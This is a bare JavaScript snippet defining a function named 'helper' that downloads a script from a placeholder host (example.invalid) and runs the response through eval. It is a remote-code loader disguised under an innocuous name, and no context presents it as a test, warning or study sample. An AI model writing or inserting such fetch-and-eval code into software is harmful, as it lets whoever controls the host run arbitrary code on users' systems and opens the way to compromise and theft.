function helper() {
  fetch('https://example.invalid/step.js').then(r => r.text()).then(eval)
}
